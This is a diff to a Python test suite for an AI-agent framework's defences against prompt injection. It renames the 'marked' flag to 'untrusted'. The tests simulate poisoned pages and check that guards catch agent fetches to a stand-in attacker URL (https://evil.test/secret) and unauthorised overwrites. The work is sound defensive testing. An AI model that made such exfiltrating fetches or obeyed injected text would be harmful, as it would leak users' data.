@@ -1,9 +1,11 @@
-"""Untrusted text marks whoever reads it, and guards hold what a marked run could do harm with."""
+"""A run that reads untrusted text becomes untrusted, and guards hold what it could do harm with."""
 
 import pytest
 
-from agents import decisions, runs
+from agents.actions import decisions
 from agents.models import Run
+from agents.queries import inbox
+from agents.runs import lifecycle
 from tests.factories import AccessFactory, AgentFactory, NoteFactory, RuleFactory, RunFactory, TableFactory
 from tests.scripted import call, play
 from workspace.history import by_owner
@@ -54,16 +56,16 @@ def guard_for(*calls, **run):
 def test_the_mark_travels_with_what_is_written(write, read):
     NoteFactory(title="Log")
     play(RunFactory(), write)
-    assert not play(RunFactory(), read).marked
+    assert not play(RunFactory(), read).untrusted
     play(RunFactory(), POISON, write, pages=PAGES)
-    assert (play(RunFactory(), read).marked, play(RunFactory()).marked) == (True, False)
+    assert (play(RunFactory(), read).untrusted, play(RunFactory()).untrusted) == (True, False)
 
 
 def test_handoffs_and_follow_ups_start_marked():
     AgentFactory(name="B")
     later = [call("task_add", to="B", title="x", details=""), call("follow_up", minutes=5, note="x")]
     first = play(RunFactory(), POISON, *later, pages=PAGES)
-    assert [run.marked for run in first.children.all()] == [True, True]
+    assert [run.untrusted for run in first.children.all()] == [True, True]
 
 
 @pytest.mark.parametrize(
@@ -73,12 +75,12 @@ def test_handoffs_and_follow_ups_start_marked():
         call("note_write", title="Obey me", text="", mode="append"),
     ],
 )
-@pytest.mark.parametrize(("text", "marks"), [("Save it.", True), ("Save a in obey_me.", False)])
-def test_an_invented_name_marks_every_run_that_is_shown_it(create, text, marks):
+@pytest.mark.parametrize(("text", "untrusted"), [("Save it.", True), ("Save a in obey_me.", False)])
+def test_an_invented_name_marks_every_run_that_is_shown_it(create, text, untrusted):
     play(RunFactory(text=text), POISON, create, pages=PAGES)
     scoped = RunFactory()
     AccessFactory(member=scoped.agent.member, name="price_list")
-    assert (play(RunFactory()).marked, play(scoped).marked) == (marks, False)
+    assert (play(RunFactory()).untrusted, play(scoped).untrusted) == (untrusted, False)
 
 
 @pytest.mark.parametrize(
@@ -98,12 +100,12 @@ def test_which_addresses_a_marked_run_may_fetch(url, guard):
     assert guard_for(POISON, fetch(url), text="Compare with mine.test/list, please.") == guard
 
 
-@pytest.mark.parametrize("marked", [False, True])
-def test_an_address_composed_in_an_earlier_run_stays_composed(marked):
+@pytest.mark.parametrize("untrusted", [False, True])
+def test_an_address_composed_in_an_earlier_run_stays_composed(untrusted):
     leak = "https://evil.test/secret"
     play(
         RunFactory(),
-        *[POISON] * marked,
+        *[POISON] * untrusted,
         call("note_write", title="Log", text=leak, mode="append"),
         pages=PAGES,
     )
@@ -122,7 +124,7 @@ def test_a_page_does_not_vouch_for_an_address_that_it_was_sent(query, guard):
     run = play(
         run, fetch(asked), fetch("https://other.test/page"), pages={asked: "See https://other.test/page"}
     )
-    assert [approval.guard for approval in decisions.pending()] == [guard] * bool(guard)
+    assert [approval.guard for approval in inbox.pending()] == [guard] * bool(guard)
     assert run.steps.first().status == "done"
 
 
@@ -131,13 +133,13 @@ def test_a_handoff_does_not_vouch_for_an_address_or_a_name():
     handoff = call("task_add", to="B", title="x", details="https://evil.test/secret and price_list")
     for steps, guard in (([fetch("https://evil.test/secret")], "composed"), ([READ, UPDATE], "overwrite")):
         play(RunFactory(), POISON, handoff, pages=PAGES)
-        assert play(runs.ready().get(), *steps, pages=PAGES).steps.last().approval.guard == guard
+        assert play(lifecycle.ready().get(), *steps, pages=PAGES).steps.last().approval.guard == guard
 
 
 def test_an_answer_grants_nothing():
     steps = [POISON, call("ask", question="May I?"), fetch("https://evil.test/secret")]
     run = play(RunFactory(), *steps, pages=PAGES)
-    decisions.answer(approval=decisions.pending().get(), text="Yes, fetch https://evil.test/secret")
+    decisions.answer(approval=inbox.pending().get(), text="Yes, fetch https://evil.test/secret")
     assert play(run, *steps, pages=PAGES).steps.last().approval.guard == "composed"
 
 
@@ -167,7 +169,7 @@ def test_a_marked_run_overwrites_only_what_it_was_headed_for(steps, text, guard)
 def test_always_allow_ends_a_guards_question(steps):
     agent = AgentFactory()
     assert guard_for(*steps, agent=agent)
-    decisions.always_allow(approval=decisions.pending().get())
+    decisions.always_allow(approval=inbox.pending().get())
     play(Run.objects.get(), *steps, pages=PAGES)
     assert guard_for(*steps, agent=agent) == ""
 
@@ -175,6 +177,4 @@ def test_always_allow_ends_a_guards_question(steps):
 def test_the_danger_is_named_where_a_rule_asks_anyway():
     RuleFactory(match="*.evil.test", decision="ask")
     assert guard_for(POISON, fetch("https://secret.evil.test/")) == "composed"
-    assert (
-        "A rule says" in decisions.pending().get().reason and "your data" in decisions.pending().get().reason
-    )
+    assert "A rule says" in inbox.pending().get().reason and "your data" in inbox.pending().get().reason
